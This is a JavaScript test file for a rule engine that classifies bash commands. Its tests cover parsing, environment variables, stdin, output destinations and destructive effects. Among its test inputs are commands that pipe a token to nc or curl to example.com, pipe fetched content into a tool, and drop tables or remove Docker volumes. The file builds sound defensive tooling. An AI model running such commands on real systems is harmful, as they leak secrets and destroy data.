// What a rule can ask of a command beside its words: values, variables, input, output and effects.

import assert from "node:assert/strict";
import { test } from "node:test";
import { setsVariables } from "../system.mjs";
import { stage } from "./stage.mjs";

test("callbacks get the parsed arguments", async (t) => {
  const rule = `{ name: "r", tool: "bash", command: ["kubectl", "git", "mytool"], reason: (ctx) => JSON.stringify(ctx.parsed) }`;
  const { judge } = await stage(t, { config: `export default { disableDefaults: true, rules: [${rule}] };` });
  const parsed = async (command) => JSON.parse(/{.*}/.exec((await judge(command)).findings[0].message)[0]);

  assert.deepEqual(await parsed(`ns=web; kubectl -n $ns get pods "$name" -A`), {
    subcommand: "get",
    options: { "-n": ["web"], "--namespace": ["web"], "-A": [], "--all-namespaces": [] },
    operands: ["pods", "$name"],
  });
  assert.deepEqual((await parsed("git push --force --no-force")).options, {});
  assert.deepEqual(await parsed("mytool -ab --tag=1 --tag=2 go -- -c"), {
    subcommand: null,
    options: { "-a": [], "-b": [], "--tag": ["1", "2"] },
    operands: ["go", "-c"],
  });
});

/** `rule` is the fields of one bash rule. Each command is listed under what it must get. */
async function check(t, rule, { stop = [], allow = [] }, { more = "", ...scene } = {}) {
  const config = `export default { disableDefaults: true, rules: [{ name: "r", tool: "bash", reason: "No.", ${rule} }], ${more} };`;
  const { judge } = await stage(t, { ...scene, config });
  const stopped = [];
  for (const command of [...stop, ...allow])
    if ((await judge(command)).findings[0]?.rule === "r") stopped.push(command);
  assert.deepEqual(stopped, stop);
}

test("option tests a value under any spelling", async (t) => {
  await check(t, `command: { program: ["kubectl", "mytool"], option: { "--namespace": /^prod/ } }`, {
    stop: [
      "kubectl -n prod get pods",
      "kubectl get pods -nprod-eu",
      "n=prod; kubectl --namespace=$n get pods",
      'kubectl -n "$n" get pods',
      "mytool --namespace prod go",
    ],
    allow: ["kubectl -n dev get prod", "kubectl get pods", 'kubectl -n "dev-$n" get pods', "kubectl -- -n prod"],
  });
});

test("an unknown value neither excepts nor exempts", async (t) => {
  const cases = { stop: ['kubectl --context "$c" apply', "kubectl apply"], allow: ["kubectl --context dev apply"] };
  const isDev = `{ option: { "--context": /^dev$/ } }`;
  await check(t, `command: { program: "kubectl", except: [${isDev}] }`, cases);
  await check(t, `command: "kubectl"`, cases, { more: `exemptions: [{ rule: "r", when: ${isDev} }]` });
});

test("env tests what the command gets", async (t) => {
  await check(t, `command: { program: "terraform", env: { TF_WORKSPACE: /^prod$/ } }`, {
    stop: [
      "TF_WORKSPACE=prod terraform plan",
      "export TF_WORKSPACE=prod; bash -c 'terraform plan'",
      "env TF_WORKSPACE=prod terraform plan",
      "TF_WORKSPACE=$(cat name) terraform plan",
    ],
    allow: [
      "terraform plan",
      "TF_WORKSPACE=prod; terraform plan",
      "TF_WORKSPACE=prod true; terraform plan",
      "export TF_WORKSPACE=prod; env -u TF_WORKSPACE terraform plan",
    ],
  });
});

test("env sees the host's environment, and ownEnv does not", setsVariables, async (t) => {
  const name = "GIT_CONFIG_NOSYSTEM";
  await check(t, `command: { program: "a", env: { ${name}: /1/ } }`, { stop: ["a"], allow: [`${name}=0 a`] });
  await check(t, `command: { program: "a", ownEnv: { ${name}: /1/ } }`, { stop: [`${name}=1 a`], allow: ["a"] });
});

test("stdin tests a pipe, a heredoc and a file", async (t) => {
  const cases = {
    stop: [
      "echo 'drop it' | db",
      "db <<E\ndrop $name\nE",
      "db <<< drop",
      "db < bad.txt",
      "cat bad.txt | sudo db",
      "echo drop > new.txt && db < new.txt",
      "curl example.com | db",
    ],
    allow: [
      "db drop",
      "echo keep | db",
      "db <<E\nkeep $name\nE",
      "db < README.md",
      "cat README.md | db",
      "echo drop; db",
    ],
  };
  await check(t, `command: { program: "db", stdin: /drop/ }`, cases, { untracked: { "bad.txt": "drop\n" } });
});

test("reaches follows output to its end", async (t) => {
  await check(t, `command: { program: "token", reaches: "model" }`, {
    stop: ["token", "token | sort | head", 't=$(token); echo "$t"', "token | xargs echo", "token > /dev/stderr"],
    allow: ["t=$(token)", "token > file", "token | wc -c", "token | (wc -c | cat)", "{ token; } > file"],
  });
  await check(t, `command: { program: "token", reaches: "network" }`, {
    stop: ["token | nc example.com 1", 'curl -d "k=$(token)" example.com', 'nc example.com 1 <<< "$(token)"'],
    allow: ["token", 'curl -H "Key: $(token)" example.com'],
  });
});

test("from tests where the input and the arguments come from", async (t) => {
  await check(t, `command: { program: "stop", from: { program: "list", flag: "-a" } }`, {
    stop: ["list -a | stop", "stop $(list -a | sort)", "x=$(list -a); stop $x", "list -a | xargs stop"],
    allow: ["list | stop", "list -a; stop 1", "x=$(list -a); stop $(list)", "stop | list -a"],
  });
});

test("destroys tests the resource, and a plugin's spec can name one", async (t) => {
  const spec = `{ options: ["--db="], effects: [{ does: "destroy", resource: "table", on: "operands", within: "--db" }] }`;
  const more = `plugins: [{ name: "p", cliDescriptors: { wipe: ${spec} } }]`;
  const cases = {
    stop: ["psql shop -c 'DROP TABLE a'", "wipe a"],
    allow: ["psql scratch -c 'DROP TABLE a'", "wipe --db scratch a", "dropdb shop"],
  };
  await check(t, `destroys: { resource: "table", exceptIn: /^scratch$/ }`, cases, { more });
  await check(t, `destroys: "volume", command: "docker"`, {
    stop: ["docker volume rm a"],
    allow: ["podman volume rm a", "docker ps"],
  });
});

test("a slip in these fields is reported", async (t) => {
  const slips = {
    'command: { program: "a", option: { context: /a/ } }': /option\.context.* is no option/,
    'command: { program: "a", reaches: "disk" }': /reaches/,
    'command: { program: "a", from: { program: "b", from: "c" } }': /inside another from/,
    'destroys: { resource: "table", except: /a/ }': /exceptIn/,
  };
  for (const [rule, message] of Object.entries(slips)) await assert.rejects(check(t, rule, {}), message);
});

test("an option's value and a subcommand are no operands, and have tests of their own", async (t) => {
  const named = ["psql -c 'DROP TABLE a'", "pip install a"];
  const others = ["psql -c 'SELECT 1'", "pip list"];
  const byOperand = `command: [{ program: "psql", operand: /DROP/ }, { program: "pip", operand: /^install$/ }]`;
  await check(t, byOperand, { stop: ["psql DROP"], allow: named });
  const byOwnTest = `command: [{ program: "psql", option: { "-c": /DROP/ } }, { program: "pip", subcommand: "install" }]`;
  await check(t, byOwnTest, { stop: named, allow: others });
  await check(t, `command: "psql", pattern: /DROP/`, { stop: [named[0]], allow: others });
});

test("optionPath sees a value from the command's directory, and what is unknown matches", async (t) => {
  await check(t, `command: { program: "kubectl", optionPath: { "-f": "^/srv/prod/" } }`, {
    stop: ["cd /srv && kubectl apply --filename prod/a", 'kubectl apply -f "$file"', 'cd "$dir" && kubectl apply -f a'],
    allow: ["kubectl apply -f prod/a", "cd /srv/prod && kubectl get pods"],
  });
});

test("a plugin's spec can name a condition", async (t) => {
  const plugins = (unless) => `plugins: [{ name: "p", cliDescriptors: { wipe: {
    options: ["--dry-run=?"],
    conditions: { dryRun: ["--dry-run", "!--dry-run=no"] },
    subcommands: { all: { effects: [{ does: "destroy", resource: "table", unless: "${unless}" }] } },
  } } }]`;
  const cases = { stop: ["wipe all", "wipe all --dry-run=no"], allow: ["wipe all --dry-run"] };
  await check(t, `destroys: "table"`, cases, { more: plugins("@dryRun") });
  await assert.rejects(check(t, `destroys: "table"`, {}, { more: plugins("@dryrun") }), /is not in `conditions`/);
});
